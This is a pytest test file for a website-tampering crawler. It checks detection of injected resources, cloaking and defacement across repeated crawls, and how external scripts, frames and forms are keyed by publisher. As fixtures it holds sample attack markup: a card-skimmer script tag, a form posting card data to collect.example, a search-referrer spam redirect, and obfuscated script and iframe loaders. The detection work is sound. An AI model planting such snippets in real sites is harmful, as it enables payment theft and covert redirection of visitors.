"""Injected scripts, frames and forms, and replaced inner pages, through a series of real crawls."""

from zlib import crc32

import pytest

from campuscrawl.reading.html import read_html
from campuscrawl.tampering.resources import list_external_resources
from campuscrawl.urls import parse_url
from tests.support.site import SiteServer, build_page, generate_words

SITE_SCRIPT = "function toggleMenu(menu) {\n  menu.classList.toggle('open');\n}\nvar menuDelay = 200;\n"
REDIRECT = "if(/google|baidu/.test(document.referrer)){location.href='http://pills.example/'}\n"
TEMPLATE = "<script src=/js/site.js?v={0}></script><script src=//stats.example/v{0}/count.js></script>"
INJECTED = "<script src=https://cdn.skimmer.example/a.js></script>"
PATHS = ("/", "/a", "/b", "/c", "/pay")


def build_site(version, **additions):
    head = TEMPLATE.format(version)
    return {
        path: build_page(
            generate_words(path, 40) + additions.get(path[1:], ""), *PATHS, title=path, head=head
        )
        for path in PATHS
    }


def serve_script(source):
    headers = {"Content-Type": "application/javascript", "ETag": f'"{crc32(source.encode())}"'}
    return lambda request: (
        (304, headers, "") if request.headers["If-None-Match"] == headers["ETag"] else (200, headers, source)
    )


def test_tampering_is_reported_once_and_closes_when_it_is_gone(make_workspace, backend_settings):
    with SiteServer({}) as site:
        workspace = make_workspace(site.url, RETRY_TIMES=0, **backend_settings)

        def crawl_site(pages, script=SITE_SCRIPT):
            site.pages = pages | {"/js/site.js": serve_script(script)}
            site.log.clear()
            workspace.run_crawl()
            findings = workspace.run_json("findings")
            assert len({finding["kind"] for finding in findings}) == len(findings)
            return {finding["kind"]: finding for finding in findings}

        assert not crawl_site(build_site(1))
        assert site.list_targets("/js") == ["/js/site.js"]

        video = "<iframe src=https://www.youtube.com/embed/x></iframe>"
        assert not crawl_site(build_site(2, a=video))
        assert [request.status for request in site.log if request.path == "/js/site.js"] == [304]

        pages = build_site(2, a=INJECTED, b=INJECTED, pay="<form action=//collect.example/card></form>")
        findings = crawl_site(pages | {"/c": "<h1>Owned by Nightjar</h1>"}, SITE_SCRIPT + REDIRECT)
        assert {kind: (f["url"].removeprefix(site.url), f["state"]) for kind, f in findings.items()} == {
            "cloaking": ("/js/site.js", "open"),
            "defacement": ("/c", "open"),
            "injected_resource": ("/pay", "open"),
        }
        injected = findings["injected_resource"]
        assert (injected["count"], injected["sample"]) == (2, "A form posts to http://collect.example/card")

        findings = crawl_site(build_site(2) | {"/b": (503, {}, "Unavailable")})
        assert {kind: finding["state"] for kind, finding in findings.items()} == {
            "cloaking": "fixed",
            "defacement": "fixed",
            "injected_resource": "open",
        }
        assert findings["injected_resource"]["url"] == f"{site.url}/b"

        assert crawl_site(build_site(2))["injected_resource"]["state"] == "fixed"

        loader = """document.write('<script src="https://loader.example/x.js"></script>');"""
        hidden_frame = "<div style=display:none><iframe src=//frame.example/></iframe></div>"
        findings = crawl_site(build_site(2, a=hidden_frame), SITE_SCRIPT + loader)
        injected = findings["injected_resource"]
        assert (injected["url"], injected["state"], injected["count"]) == (
            f"{site.url}/js/site.js",
            "open",
            2,
        )
        assert "hidden_link" not in findings


@pytest.mark.parametrize(
    ("markup", "expected"),
    [
        ("<script src=//a.b.tracker.example/v2/x.js></script>", ["script tracker.example"]),
        (
            "<script src=//cdn.jsdelivr.net/gh/someone/x@1/a.js></script>",
            ["script cdn.jsdelivr.net/gh/someone"],
        ),
        ("<script src=//unpkg.com/jquery-extra@1.2/a.js></script>", ["script unpkg.com/jquery-extra"]),
        ("<script src=//code.jquery.com.evil.example/a.js></script>", ["script evil.example"]),
        ("<iframe src=//youtube.com.evil.example/embed/a></iframe>", ["frame evil.example"]),
        ("<form action=//docs.google.com/forms/a></form>", ["form google.com"]),
        (
            """<script>document.write('<scr'+'ipt src="//a.example/x.js"></scr'+'ipt>')</script>""",
            ["script a.example"],
        ),
        (
            "<script>var s=document.createElement('iframe');s.src=atob('Ly9iLmV4YW1wbGUv')</script>",
            ["frame b.example"],
        ),
        (
            "<script>u='//e.example/a';s=document.createElement('script');s.src=u</script>",
            ["script e.example"],
        ),
        ("<script type=module>import a from 'https://f.example/a.js'</script>", ["script f.example"]),
        ("<script>document.forms[0].action='https://c.example/pay'</script>", ["form c.example"]),
        ("<script>var i=document.createElement('img');i.src='//d.example/a.png'</script>", []),
        ("<script src=//cdn.jsdelivr.net/npm/jquery@3.7.1/dist/jquery.js></script>", []),
        ("<iframe src=//player.bilibili.com/player.html?aid=1></iframe>", []),
        ("<form action=//www.google.com/search></form>", []),
        ("<form action=//pay.example.edu.cn/></form><script src=//www.alumni.example/a.js></script>", []),
    ],
)
def test_external_resources_are_keyed_by_publisher(markup, expected):
    url = parse_url("http://cs.example.edu.cn/")
    assert list(list_external_resources(read_html(markup.encode(), url), url, {"alumni.example"})) == expected
